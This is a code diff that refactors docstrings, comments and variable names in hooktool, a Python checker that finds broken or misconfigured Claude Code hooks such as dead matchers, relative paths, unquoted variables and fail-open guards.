     if cause and inventory.hooks(USER_SCOPE) and not inventory.hooks(source.project):
         yield flaw_finding(Flaw("hooks-disabled", ("disableAllHooks",), cause))
@@ -11890,7 +12984,7 @@ def hooks_disabled(source: Source, workspace: Workspace) -> Iterator[Finding]:
 
 @check(Project)
 def stray_file(project: Project, workspace: Workspace) -> Iterator[Finding]:
-    """Only a plugin has a hooks.json. In a .claude folder the client ignores it."""
+    """Find hooks in a hooks.json under .claude. Claude Code reads that file only in a plugin."""
     for path in (project.folder / "hooks.json", project.folder / "hooks/hooks.json"):
         data = read_json(path)
         has_hooks = EVENTS & as_dict(data.get("hooks", data)).keys()
@@ -11902,20 +12996,25 @@ def stray_file(project: Project, workspace: Workspace) -> Iterator[Finding]:
 
 @check(Project, machine_specific=True, stops_loading=True, shown_by_watch=True)
 def started_in_subfolder(project: Project, workspace: Workspace) -> Iterator[Finding]:
-    """The client loads .claude/settings.json only from the folder that it starts in."""
-    here = start_dir()
-    if project_root(here) != str(project.root):
+    """Warn if a session started in this folder would miss the hooks at the project's root.
+
+    Claude Code loads .claude/settings.json only from the folder that it starts in.
+    """
+    start = start_dir()
+    if project_root(start) != str(project.root):
         return
-    top = Project(Path(nearest_with(here, (".claude/settings.json", ".git")) or here))
-    is_below = here != str(top.root) and not is_inside(here, str(top.folder))
-    if is_below and workspace.inventory.has_root_only_hooks(top):
-        message = f"a session started in {tilde_path(here)} loads none of this file's hooks"
-        yield warning_finding(message, f"start Claude Code in {top}", file=str(top.settings_path))
+    enclosing = Project(Path(nearest_with(start, (".claude/settings.json", ".git")) or start))
+    is_at_root = start == str(enclosing.root)
+    is_in_subfolder = not is_at_root and not is_inside(start, str(enclosing.folder))
+    if is_in_subfolder and workspace.inventory.has_root_only_hooks(enclosing):
+        message = f"a session started in {tilde_path(start)} loads none of this file's hooks"
+        fix = f"start Claude Code in {enclosing}"
+        yield warning_finding(message, fix, file=str(enclosing.settings_path))
 
 
 @check(Project, stops_loading=True, shown_by_watch=True)
 def worktree_without_settings(project: Project, workspace: Workspace) -> Iterator[Finding]:
-    """A worktree has only what its branch has committed."""
+    """Find a worktree that lacks the main checkout's settings.json, and so lacks its hooks."""
     main = project.repository if project.is_worktree else project
     trees = [project] if project.is_worktree else project.worktrees()
     for tree in trees:
@@ -11927,6 +13026,7 @@ def worktree_without_settings(project: Project, workspace: Workspace) -> Iterato
 
 @check(Project, machine_specific=True, shown_by_watch=True, next_command="install")
 def lost_hook(project: Project, workspace: Workspace) -> Iterator[Finding]:
+    """Find hooks that `install` wrapped, and that have since been removed or unwrapped."""
     for lost in workspace.lost_hooks(project):
         message = f"{lost.hook} ({lost.event}) was wrapped, and has {lost.change}"
         fix = "restore it if that was an accident; then run `install` again"
@@ -11936,12 +13036,14 @@ def lost_hook(project: Project, workspace: Workspace) -> Iterator[Finding]:
 
 @check(Project)
 def bad_config(project: Project, workspace: Workspace) -> Iterator[Finding]:
-    """An unclear hooktool.json is an error, and unclear rules block every call."""
-    file = workspace.inventory.rules_file(project)
-    error = file.error or (file.config and error_in_other_sections(file.config, project))
+    """Find an error in hooktool.json. An error in the rules makes the rules hook block calls."""
+    rules_file = workspace.inventory.rules_file(project)
+    error = rules_file.error or (
+        rules_file.config and error_in_other_sections(rules_file.config, project)
+    )
     if error:
         message = error.cause
-        if file.error and workspace.inventory.rules_hook(project):
+        if rules_file.error and workspace.inventory.rules_hook(project):
             message += ", so every call that the rules hook matches is blocked"
         yield error_finding(message, "correct it", file=str(project.config_path), line=error.line)
 
@@ -11951,8 +13053,9 @@ def error_in_other_sections(config: Config, project: Project) -> ConfigError | N
     try:
         probes_in(config)
         silences_in(config)
-        config.log_bounds()
-        if project.root and "log" in config.data:
+        config.log_bounds()  # called only to validate "log"
+        is_user_scope = not project.root
+        if not is_user_scope and "log" in config.data:
             config.refuse(("log",), '"log" belongs in ~/.claude/hooktool.json')
     except ConfigError as error:
         return error
@@ -11961,6 +13064,7 @@ def error_in_other_sections(config: Config, project: Project) -> ConfigError | N
 
 @check(Project, shown_by_watch=True, next_command="install")
 def old_copy(project: Project, workspace: Workspace) -> Iterator[Finding]:
+    """Find a project whose rules are applied by a pinned copy older than this hooktool."""
     if workspace.inventory.rules_hook(project):
         version = version_in(read_or_empty(project.pinned_copy))
         if version and release_number(version) < release_number(__version__):
@@ -11970,22 +13074,23 @@ def old_copy(project: Project, workspace: Workspace) -> Iterator[Finding]:
 
 @check(Workspace, machine_specific=True, next_command="install")
 def installation(workspace: Workspace, _: Workspace) -> Iterator[Finding]:
+    """Report why firings are not being recorded on this machine, if they are not."""
     if workspace.why_not_recording:
         # Only a note if hooktool was never installed here: a teammate does not need it.
-        kind = error_finding if workspace.state.is_installed else note_finding
+        make_finding = error_finding if workspace.state.is_installed else note_finding
         message = f"{workspace.why_not_recording}, so hooks run but are not recorded"
-        yield kind(message, "run `install`", file=our_path("run"))
+        yield make_finding(message, "run `install`", file=our_path("run"))
 
 
 @check(Workspace, machine_specific=True, shown_by_watch=True, next_command="install")
 def old_install(workspace: Workspace, _: Workspace) -> Iterator[Finding]:
-    """The wrapper runs its own copy of hooktool, which only `install` replaces."""
+    """Warn if the wrapper's copy of hooktool is outdated. Only `install` replaces that copy."""
     installed = version_in(read_or_empty(USER_SCOPE.pinned_copy))
     if not installed:
         return
     versions = [__version__]
     for path in placed_files():
-        with contextlib.suppress(ExpectedError):  # `verify` tells of a damaged zipapp
+        with contextlib.suppress(ExpectedError):  # `verify` reports a damaged zipapp
             versions.append(version_in(source_in(read_or_empty(path, MAX_KEPT))))
     newest = max(versions, key=release_number)
     if release_number(installed) < release_number(newest):
@@ -11999,8 +13104,9 @@ def not_wrapped(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
     state = workspace.state
     if hook.form.is_wrapped or not state.notes(hook.project, "wrapped"):
         return
-    was_there = state.wrap_note(hook) or hook.stored_key in state.notes(hook.project, "left")
-    if not was_there and not why_bare(hook, state, workspace.inventory):
+    # `install` keeps a note on each hook that it wrapped, and on each that it left unwrapped.
+    was_seen = state.wrap_note(hook) or hook.stored_key in state.notes(hook.project, "left")
+    if not was_seen and not why_bare(hook, state, workspace.inventory):
         message = "it is new since `install`, so its firings are not recorded"
         yield note_finding(message, "run `install` again")
 
@@ -12008,9 +13114,9 @@ def not_wrapped(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
 # --- Checks on registrations ---
 
 PLUGIN_VARIABLE = re.compile(r"\$\{CLAUDE_PLUGIN_(ROOT|DATA)\}")
-ANCHOR = '"$CLAUDE_PROJECT_DIR"'
+ANCHOR = '"$CLAUDE_PROJECT_DIR"'  # the prefix that we recommend for a script's path
 UPDATE_CLIENT = "run `claude update`"
-NO_TOOL_NAME = re.compile(  # signs that a regex is after something other than a tool's name
+NO_TOOL_NAME = re.compile(  # signs that a regex is meant for a path or command, not a tool's name
     r"""(?x) \\[.Z]      # \.py$
     | [ /]               # git push, or src/
     | ,(?!\d*\})         # Edit,Write.*
@@ -12020,13 +13126,15 @@ NO_TOOL_NAME = re.compile(  # signs that a regex is after something other than a
 
 
 def known_subjects(event: str) -> list[str]:
+    """List the values that this event's matchers are known to match, such as tool names."""
     return KNOWN_SUBJECTS.get(event) or KNOWN_SUBJECTS.get(subject_field(event), [])
 
 
 def corrected_name(name: str, known: list[str]) -> str | None:
-    """Suggest a spelling for a name that can match nothing. None if it may be one new to us.
+    """Return the corrected spelling of a name in a matcher that can match nothing.
 
     "bash" gives "Bash", "Edit Write" gives "Edit|Write", and "mcp__db" gives "mcp__db__.*".
+    Return None if the name is in `known`, or may be a valid name that hooktool does not know.
     """
     if name in known or not known:
         return None
@@ -12034,23 +13142,26 @@ def corrected_name(name: str, known: list[str]) -> str | None:
     if is_server_without_tool:
         return f"{name.rstrip('_')}__.*"
     words = name.lower().split()
-    meant = [subject for subject in known if subject.lower() in words]
-    return "|".join(meant) or None
+    intended_names = [subject for subject in known if subject.lower() in words]
+    return "|".join(intended_names) or None
 
 
 def can_never_match(matcher: str, event: str, names_a_known_subject: bool) -> bool:
-    """Whether a regex that fits no known subject cannot fit one new to us either."""
+    """Whether a regex that matches no known subject cannot match an unknown subject either.
+
+    `names_a_known_subject` says that the regex contains a known name, ignoring case.
+    """
     branches = re.sub(r"\(\w+(\|\w+)+\)", "", matcher).split("|")  # without groups such as (a|b)
     if is_tool_event(event) and all(map(NO_TOOL_NAME.search, branches)):
         return True
     is_anchored = matcher.startswith("^") and matcher.endswith("$")
     if names_a_known_subject and is_anchored and "mcp" not in matcher:  # as in ^bash$
         return True
-    return not js_regex(matcher)
+    return not js_regex(matcher)  # an invalid regex matches nothing
 
 
 def regex_repair(hook: Runnable, known: list[str]) -> str | None:
-    """Suggest a better matcher if this regex can never match. None if it may."""
+    """Return advice for a regex matcher that can never match, or None if it may match."""
     matcher = hook.matcher
     if any(map(hook.accepts, known)):
         return None
@@ -12059,16 +13170,19 @@ def regex_repair(hook: Runnable, known: list[str]) -> str | None:
         if text_suggests_guard(hook):  # `git -C . push` would get past an "if"
             return f'write "matcher": "{tool}", and let the script test the input'
         return f'write "matcher": "{tool}", and give the handler "if": {to_json(matcher)}'
-    mentioned = "|".join(name for name in known if re.search(rf"(?i)\b{name}\b", matcher))
-    if not can_never_match(matcher, hook.event, bool(mentioned)):
+    named_subjects = "|".join(name for name in known if re.search(rf"(?i)\b{name}\b", matcher))
+    if not can_never_match(matcher, hook.event, bool(named_subjects)):
         return None
-    if mentioned:
-        return f'write "{mentioned}"'
+    if named_subjects:
+        return f'write "{named_subjects}"'
     return 'a matcher is names or a regex; for files, write "Edit|Write" and use "if"'
 
 
 def matcher_keys(hook: Runnable) -> Keys | None:
-    """Return the place of a hook's matcher in its file: beside the "hooks" list that holds it."""
+    """Return the key path of a hook's matcher in its file, or None for a rule.
+
+    A hook's own path ends in ("hooks", index), and "matcher" is a sibling of that "hooks".
+    """
     if isinstance(hook, Hook):
         return (*hook.keys[:-2], "matcher")
     return None
@@ -12076,25 +13190,32 @@ def matcher_keys(hook: Runnable) -> Keys | None:
 
 @check(Runnable, sets_status=True, cacheable=True, stops_guard=True)
 def dead_matcher(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
-    """Matchers are case-sensitive, and test only a name: never a command or a path."""
+    """Find a matcher that can never match, in whole or in part.
+
+    Matchers are case-sensitive, and test only a name: never a command or a path.
+    """
+    # A catch-all always matches, and the matcher of FileChanged can name any file.
     if hook.accepts(None) or hook.event == "FileChanged":
         return
-    known = known_subjects(hook.event)
-    never = f'the matcher "{hook.matcher}" never matches, so the hook never runs'
+    subjects = known_subjects(hook.event)
+    message = f'the matcher "{hook.matcher}" never matches, so the hook never runs'
     if (names := exact_names(hook.matcher)) is not None:
-        for finding in name_findings(hook.matcher, names, known, never):
+        for finding in name_findings(hook.matcher, names, subjects, message):
             finding.keys = matcher_keys(hook)
             yield finding
-    elif fix := regex_repair(hook, known):
+    elif fix := regex_repair(hook, subjects):
         if isinstance(hook, Rule):
             fix = 'name tools only; "paths" and "run" judge the input'
-        yield dead_finding(never, fix, keys=matcher_keys(hook))
+        yield dead_finding(message, fix, keys=matcher_keys(hook))
 
 
 def name_findings(
     matcher: str, names: list[str], known: list[str], never: str
 ) -> Iterator[Finding]:
-    """Judge a matcher that is a list of names. `never` is the message if all of them are wrong."""
+    """Check a matcher that is a list of names, such as "Edit|Write", against the known names.
+
+    `never` is the message to use if every name is wrong.
+    """
     corrections = [corrected_name(name, known) for name in names]
     repaired = "|".join(corrected or name for corrected, name in zip(corrections, names))
     fix = f'write "{repaired or "*"}"'
@@ -12109,24 +13230,27 @@ def name_findings(
 
 @check(Runnable, sets_status=True, machine_specific=True, next_command="claude update")
 def old_client(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
-    """An older client ignores the fields that it does not know, without a word."""
+    """Find features that a hook uses and the installed Claude Code is too old to support.
 
-    def lacking(feature: str) -> bool:
+    An older Claude Code silently ignores the fields that it does not know.
+    """
+
+    def client_lacks(feature: str) -> bool:
         return lacks(latest_client(), feature)
 
-    def named(outcome: str) -> str:
-        return f"Claude Code {dotted(latest_client())} {outcome}"
+    def message_for(consequence: str) -> str:
+        return f"Claude Code {dotted(latest_client())} {consequence}"
 
     is_ours = isinstance(hook, Hook) and hook.is_ours
-    if hook.handler.get("onFailure") == "block" and not is_ours and lacking("onFailure"):
-        outcome = 'ignores "onFailure", so a failure blocks nothing'
-        yield warning_finding(named(outcome), UPDATE_CLIENT)
-    if "args" in hook.handler and lacking("args"):
-        outcome = 'ignores "args", so the program starts without them'
-        yield broken_finding(named(outcome), UPDATE_CLIENT)
-    if isinstance(hook, Rule) and "agents" in hook.handler and lacking("agent_type"):
-        outcome = "does not say which agent makes a call, so rules by agent cannot work"
-        yield broken_finding(named(outcome), UPDATE_CLIENT)
+    if hook.handler.get("onFailure") == "block" and not is_ours and client_lacks("onFailure"):
+        consequence = 'ignores "onFailure", so a failure blocks nothing'
+        yield warning_finding(message_for(consequence), UPDATE_CLIENT)
+    if "args" in hook.handler and client_lacks("args"):
+        consequence = 'ignores "args", so the program starts without them'
+        yield broken_finding(message_for(consequence), UPDATE_CLIENT)
+    if isinstance(hook, Rule) and "agents" in hook.handler and client_lacks("agent_type"):
+        consequence = "does not say which agent makes a call, so rules by agent cannot work"
+        yield broken_finding(message_for(consequence), UPDATE_CLIENT)
 
 
 def dotted(version: tuple[int, ...]) -> str:
@@ -12135,6 +13259,7 @@ def dotted(version: tuple[int, ...]) -> str:
 
 @check(Workspace, machine_specific=True, next_command="claude update")
 def unsupported_client(workspace: Workspace, _: Workspace) -> Iterator[Finding]:
+    """Warn if Claude Code is older than the oldest version whose behaviour hooktool models."""
     if not workspace.hooks:
         return
     version = latest_client()
@@ -12153,7 +13278,7 @@ def ignored_matcher(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
 
 @check(Runnable, sets_status=True, stops_guard=True)
 def never_fires(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
-    """Find a registration that the client accepts, but can never run."""
+    """Find a registration that Claude Code accepts, but can never run."""
     if hook.handler.get("if") and not is_tool_event(hook.event):
         yield dead_finding(f'a handler with "if" never runs on {hook.event}', 'remove "if"')
     if hook.agent and hook.event == "SubagentStart":
@@ -12185,9 +13310,10 @@ def untrusted_folder(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
 
 @check(Hook, sets_status=True, cacheable=True)
 def plugin_variable(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
-    found = hook.type == "command" and PLUGIN_VARIABLE.search(hook.form.shell_text)
-    if found and hook.source.kind.is_settings:
-        cause = f"{found[0]} stops a settings hook from starting"
+    """Find a settings hook that uses ${CLAUDE_PLUGIN_ROOT} or ${CLAUDE_PLUGIN_DATA}."""
+    variable = hook.type == "command" and PLUGIN_VARIABLE.search(hook.form.shell_text)
+    if variable and hook.source.kind.is_settings:
+        cause = f"{variable[0]} stops a settings hook from starting"
         yield dead_finding(cause, f"use {ANCHOR} or ~", harm=harm_of_exit(hook, EXIT_CRASH))
 
 
@@ -12199,22 +13325,24 @@ def async_guard(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
 
 @check(Runnable)
 def timeout_units(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
-    """A timeout of 1000 or more was probably meant in milliseconds."""
+    """Find a timeout of 1000 or more: the unit is seconds, but milliseconds were likely meant."""
     if (seconds := hook.handler.get("timeout", 0)) < 1000:
         return
     summary = "timeouts are in seconds"
-    outcome = "it may run" if hook.is_background else "a hang holds the session"
+    consequence = "it may run" if hook.is_background else "a hang holds the session"
     fix = f'if you meant milliseconds, write "timeout": {seconds / 1000:g}'
-    cause = f"{summary}, so {outcome} for {seconds // 60:.0f} minutes"
+    cause = f"{summary}, so {consequence} for {seconds // 60:.0f} minutes"
     yield warning_finding(cause, fix, summary=f"{summary}, and these are 1000 or more")
 
 
 @check(Hook, reads_the_log=True, next_command="doctor --fix --fail-closed")
 def fails_open(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
+    """Find a known guard that lets the call through if the guard crashes or times out."""
     if (hook.event, hook.type) != ("PreToolUse", "command"):
         return
-    is_open = "onFailure" not in hook.handler and not hook.handler.get("async")
-    if is_open and has_blocked_or_is_probed(hook, workspace):
+    # An async hook cannot block, so "onFailure" would not help it.
+    needs_on_failure = "onFailure" not in hook.handler and not hook.handler.get("async")
+    if needs_on_failure and has_blocked_or_is_probed(hook, workspace):
         fix = 'set "onFailure": "block", or run `doctor --fix --fail-closed`'
         yield note_finding("if this guard crashes or times out, the call goes ahead", fix)
 
@@ -12227,8 +13355,9 @@ def earlier_duplicates(workspace: Workspace) -> dict[Hook, Hook]:
 
 @check(Hook, shown_by_watch=True)
 def runs_twice(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
-    """The client merges twins only when their text is the same."""
+    """Find a hook that is registered twice. Claude Code merges only identical commands."""
     if first := earlier_duplicates(workspace).get(hook):
+        # With different prefixes, as when only one is wrapped, `install` makes them equal.
         fix = "remove one" if first.form.has_prefix_of(hook.form) else "install both files"
         yield warning_finding(
             f"it is also in {tilde_path(first.path)}, and the client runs it twice",
@@ -12239,6 +13368,7 @@ def runs_twice(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
 
 @check(Runnable, sets_status=True, stops_guard=True, next_command="install")
 def rule_unenforced(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
+    """Find a rule that the rules hook does not apply, or a rules hook that lacks its files."""
     if isinstance(hook, Rule):
         yield from unapplied_rule_findings(hook, workspace.inventory.rules_hook(hook.project))
     elif isinstance(hook, Hook) and hook.is_rules_hook:
@@ -12246,7 +13376,7 @@ def rule_unenforced(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
 
 
 def unapplied_rule_findings(rule: Rule, applier: Hook | None) -> Iterator[Finding]:
-    """A rule works only if the rules hook is registered for all of its tools."""
+    """Report a rule unless the rules hook, `applier`, exists and matches all the rule's tools."""
     if not applier:
         message = "no hook applies this rule until `install` registers one, so it is off"
         yield dead_finding(message, "run `install`")
@@ -12263,13 +13393,13 @@ def unapplied_rule_findings(rule: Rule, applier: Hook | None) -> Iterator[Findin
 
 
 def missing_rule_files(project: Project) -> Iterator[Finding]:
-    """The rules hook needs both hooktool.json and the pinned copy of hooktool."""
+    """Report a missing hooktool.json or pinned copy of hooktool. The rules hook needs both."""
     if not os.path.lexists(project.config_path):
-        outcome = "so each call that the rules hook matches is asked about"
-        message = f"{tilde_path(project.config_path)} is missing, {outcome}"
+        consequence = "so each call that the rules hook matches is asked about"
+        message = f"{tilde_path(project.config_path)} is missing, {consequence}"
         yield broken_finding(message, "restore it, or run `install` again")
-    has_its_last_line = read_or_empty(project.pinned_copy).rstrip().endswith(b"sys.exit(main())")
-    if not has_its_last_line:
+    is_copy_complete = read_or_empty(project.pinned_copy).rstrip().endswith(b"sys.exit(main())")
+    if not is_copy_complete:
         path = tilde_path(project.pinned_copy)
         message = f"{path} is missing or cut short, so no rule is applied"
         yield broken_finding(message, "run `install` again")
@@ -12277,9 +13407,12 @@ def missing_rule_files(project: Project) -> Iterator[Finding]:
 
 @cache
 def known_agents(workspace: Workspace, project: Project) -> list[str]:
-    """List the agents that a project's rules can meet. The user's meet every project's."""
+    """List the agent names that a project's rules can apply to.
+
+    Rules in user scope apply everywhere, so they get the agents of every project.
+    """
     owners = [USER_SCOPE, project]
-    if not project.root:
+    if not project.root:  # user scope
         owners = [*workspace.inventory.projects, *workspace.state.projects]
     sources = chain.from_iterable(map(workspace.inventory.agents, owners))
     return [*BUILT_IN_AGENTS, *(source.name for source in sources)]
@@ -12287,46 +13420,50 @@ def known_agents(workspace: Workspace, project: Project) -> list[str]:
 
 @check(Rule)
 def unknown_agent(rule: Rule, workspace: Workspace) -> Iterator[Finding]:
+    """Find a pattern in a rule's "agents" that matches no known agent."""
     for pattern in rule.handler.get("agents", ()):
-        known = known_agents(workspace, rule.project)
-        if not any(name_fits(pattern.removeprefix("!"), name) for name in known):
+        agent_names = known_agents(workspace, rule.project)
+        if not any(name_fits(pattern.removeprefix("!"), name) for name in agent_names):
             message = f'no known agent is named "{pattern}", so the rule may never apply'
-            yield warning_finding(message, spelling_hint(pattern, known))
+            yield warning_finding(message, spelling_hint(pattern, agent_names))
 
 
 # --- Checks on paths ---
 
-# What a repair puts before a relative path: the first if the script is the program, and the second
-# if it is an argument. Other programs run these hooks without the variable, or under PowerShell,
-# where the second spelling is empty. A repair must then mean what the old text meant.
+# The prefixes that `doctor --fix` puts before a relative path: REPAIR_ANCHOR for `./guard.sh`, and
+# ARGUMENT_ANCHOR for `python3 guard.py`. Tools other than Claude Code may run these hooks without
+# $CLAUDE_PROJECT_DIR, so both prefixes then leave the path relative, as it was before the repair.
+# ARGUMENT_ANCHOR also does so under PowerShell, where it expands to nothing.
 REPAIR_ANCHOR = '"${CLAUDE_PROJECT_DIR:-.}"/'
 ARGUMENT_ANCHOR = "${CLAUDE_PROJECT_DIR:+$CLAUDE_PROJECT_DIR/}"
+# Programs that may create a script before a later step of the command runs that script.
 BUILDERS = ("make", "npm", "pnpm", "yarn", "cargo", "tsc", "cp", "curl", "chmod")
 BUILD_FOLDERS = {*DEPENDENCY_FOLDERS, "build", "dist", "target"}
 
+# The path of an installed program, such as /usr/local/bin/ruff.
 SYSTEM_PROGRAM = re.compile(r"/(usr|bin|opt|Applications)/(.*/)?bin/[\w-]+")
 
 
 def file_words(line: CommandLine) -> list[Word]:
-    """List the words that surely name a file: scripts, and what is tested or given a mode."""
+    """List the words that surely name a file: scripts, and operands of file tests and chmod."""
     words = [script.word for script in line.scripts]
     for step in line.steps:
         for flag, word in zip(step.args, step.args[1:]):
-            is_tested = step.name in TESTS and re.fullmatch("-[efrsx]", flag.value)
+            is_tested = step.name in TESTS and re.fullmatch("-[efrsx]", flag.value)  # `[ -x F ]`
             if is_tested or step.name == "chmod":
                 words.append(word)
     return words
 
 
 def anchoring_edits(line: CommandLine, script: Script) -> Iterator[Edit]:
-    """Yield the edits that put the project's root before a script's path, wherever it stands.
+    """Yield the edits that put the project's root before each use of a script's relative path.
 
-    That may be in a test, as in `[ -x a.sh ]`, or in a variable, as in `S=a.sh; sh $S`.
+    The path may also appear in a test, `[ -x a.sh ]`, or in an assignment, `S=a.sh; sh $S`.
     """
-    files = file_words(line)
-    variables = [use.name for use in uses_in(files)]
+    path_words = file_words(line)
+    path_variables = [use.name for use in uses_in(path_words)]
     for word in line.words:
-        if word not in files and word.assigns not in variables:
+        if word not in path_words and word.assigns not in path_variables:
             continue
         start = word.start
         if word.assigns:
@@ -12338,12 +13475,17 @@ def anchoring_edits(line: CommandLine, script: Script) -> Iterator[Edit]:
 
 
 def from_root(project: Project, path: str) -> str:
+    """Resolve a path against the project's root."""
     return os.path.normpath(join_path(str(project.root), path))
 
 
 def anchoring_edit(line: CommandLine, word: Word, start: int, path: str) -> Edit:
-    """Make the edit that puts the project's root in front of one relative path."""
-    is_argument = any(word is each.word and not each.is_direct for each in line.scripts)
+    """Return the edit that puts the project's root in front of one relative path.
+
+    `start` is the path's offset in the command: the start of `word`, or just after its `NAME=`.
+    """
+    is_argument = any(word is script.word and not script.is_direct for script in line.scripts)
+    # The path goes inside double quotes, so it must have no character that is special there.
     if is_argument and not re.search(r'[$`"\\]', path):
         if "/" not in path:
             path = f"./{path}"
@@ -12357,16 +13499,17 @@ def quoting_edits(line: CommandLine, variable: str) -> Iterator[Edit]:
     """Yield the edits that quote a variable wherever the shell would split it."""
     if not line.is_shell_form:
         return
-    before = ""
+    previous_word = ""
     for word in line.words:
-        is_split = before != "case" and not word.assigns  # `case $x` and `y=$x` are safe
+        is_split = previous_word != "case" and not word.assigns  # `case $x` and `y=$x` are safe
         for use in word.uses:
             if is_split and use.name == variable and not use.is_quoted:
                 yield quoting_edit(word, use)
-        before = word.value
+        previous_word = word.value
 
 
 def quoting_edit(word: Word, use: VariableUse) -> Edit:
+    """Return the edit that puts one use of a variable in double quotes."""
     is_whole_word = (use.start, use.end) == (word.start, word.end)
     if use.name == "CLAUDE_PROJECT_DIR" and is_whole_word:
         # ${NAME:+"$NAME"} gives no word if it is unset, as $NAME did. "$NAME" gives an empty one.
@@ -12376,20 +13519,23 @@ def quoting_edit(word: Word, use: VariableUse) -> Edit:
 
 @check(Hook, cacheable=True, repairable=True)
 def relative_path(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
-    """A hook runs in the session's present folder, which changes with each `cd`."""
+    """Find scripts named by a relative path.
+
+    A hook runs in the session's working directory, which changes with each `cd`.
+    """
     line = command_line(hook)
-    relative = {script.path for script in line.scripts if script.is_relative}
-    distinct = {script.path or script.word.value: script for script in line.scripts}
-    for script in distinct.values():
+    relative_paths = {script.path for script in line.scripts if script.is_relative}
+    scripts_by_path = {script.path or script.word.value: script for script in line.scripts}
+    for script in scripts_by_path.values():
         edits = list(anchoring_edits(line, script)) if can_anchor(line, script) else []
-        if edits or script.path in relative:
+        if edits or script.path in relative_paths:
             yield relative_path_finding(hook, script, edits)
 
 
 def can_anchor(line: CommandLine, script: Script) -> bool:
     """Whether a script's path is safe to repair: the file exists, and the command has no `cd`."""
-    moves = any(step.name in ("cd", "pushd") for step in line.steps)
-    return line.is_shell_form and not moves and os.path.isfile(script.path or "")
+    changes_directory = any(step.name in ("cd", "pushd") for step in line.steps)
+    return line.is_shell_form and not changes_directory and os.path.isfile(script.path or "")
 
 
 def relative_path_finding(hook: Hook, script: Script, edits: list[Edit]) -> Finding:
@@ -12405,6 +13551,7 @@ def relative_path_finding(hook: Hook, script: Script, edits: list[Edit]) -> Find
 
 @check(Runnable, cacheable=True)
 def git_anchor(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
+    """Find a script located with `git rev-parse --show-toplevel`, not $CLAUDE_PROJECT_DIR."""
     line = command_line(hook)
     asks_git = "rev-parse --show-toplevel" in line.text and "CLAUDE_PROJECT_DIR" not in line.text
     if asks_git and line.scripts:
@@ -12414,18 +13561,20 @@ def git_anchor(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
 
 @check(Runnable, sets_status=True, cacheable=True, repairable=True)
 def unquoted_variable(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
-    """The shell splits an unquoted path at its spaces."""
+    """Find an unquoted variable that holds a folder. The shell splits its value at spaces."""
     line = command_line(hook)
     folders = {"CLAUDE_PROJECT_DIR": hook.project.root, "CLAUDE_PLUGIN_ROOT": hook.plugin_root}
     for name, folder in folders.items():
         if not (edits := list(quoting_edits(line, name))):
             continue
         fix = f'write "${name}"'
-        if re.search(r"\s", str(folder)) and any(step.name != "echo" for step in line.steps):
+        has_space = re.search(r"\s", str(folder))
+        if has_space and any(step.name != "echo" for step in line.steps):  # echo rejoins the parts
             harm = harm_of_exit(hook, EXIT_CRASH)
             if line.scripts:
                 harm = harm_of_missing(hook, line.scripts[0])
             yield broken_finding(f"${name} is unquoted and this path has a space", fix, edits, harm)
+        # No harm on this machine, so report it only in a file that is the user's to change.
         elif hook.is_editable or is_inside(str(hook.path), str(hook.project.root)):
             cause = f"${name} is unquoted, which fails in a path with a space"
             yield note_finding(cause, fix, edits)
@@ -12433,7 +13582,10 @@ def unquoted_variable(hook: Runnable, workspace: Workspace) -> Iterator[Finding]
 
 @check(Hook, sets_status=True, cacheable=True)
 def exec_form(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
-    """With "args" there is no shell to expand a path, or to read a script that has no #! line."""
+    """Find a hook that has "args", and so runs without a shell, but needs a shell.
+
+    Only a shell expands ~ and $NAME, or runs a script that has no #! line.
+    """
     if not isinstance(hook.form, ExecForm):
         return
     for script in command_line(hook).scripts:
@@ -12448,7 +13600,7 @@ def exec_form(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
 
 @check(Runnable, sets_status=True, cacheable=True)
 def missing_script(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
-    """Find a script that does not exist, unless the command has another to fall back on."""
+    """Find a script that does not exist, unless the command falls back on another script."""
     line = command_line(hook)
     absent = [script for script in line.scripts if script.path and not exists(script.path)]
     has_branches = any(word.value in ("||", "else", "elif") for word in line.words)
@@ -12460,10 +13612,13 @@ def missing_script(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
 
 
 def missing_script_finding(script: Script, hook: Runnable) -> Finding:
+    """Return the finding for a missing script, with advice that fits where it should come from."""
     cause = f"{script} does not exist"
     path = str(script.path)
-    from_home = path.removeprefix(f"{getenv('HOME')}/")
-    if hook.project.root and from_home != path and exists(f"{hook.project.root}/{from_home}"):
+    home_relative = path.removeprefix(f"{getenv('HOME')}/")
+    is_under_home = home_relative != path
+    # A dotfiles repository has ROOT/.claude/x.sh, and expects it to be linked at ~/.claude/x.sh.
+    if hook.project.root and is_under_home and exists(f"{hook.project.root}/{home_relative}"):
         cause += ", but this seems to be a repository of dotfiles"
         return note_finding(cause, "link it there")
     fix = "restore it, or correct the path"
@@ -12480,26 +13635,27 @@ def is_build_output(script: Script) -> bool:
 
 
 def may_be_absent(line: CommandLine, script: Script) -> bool:
-    """Whether a missing script is no fault: the command builds it, or tests for it first."""
-    if script.word.value.startswith(("$", "~")):  # `exec-form` says more
+    """Whether a missing script is acceptable, as when the command builds or tests for it first."""
+    if script.word.value.startswith(("$", "~")):  # unexpanded: `exec_form` reports that
         return True
-    if script.step.kind == "node" and exists(f"{script.path}.js"):
+    if script.step.kind == "node" and exists(f"{script.path}.js"):  # node adds the suffix itself
         return True
-    tested = []
+    tested_words = []
     for step in line.steps_before(script):
         if step.name in BUILDERS:
             return True
         if step.name in TESTS:
-            tested += [word.value for word in step.args]
+            tested_words += [word.value for word in step.args]
     if script.step.is_sourcing:
-        return script.word.value in tested
+        return script.word.value in tested_words
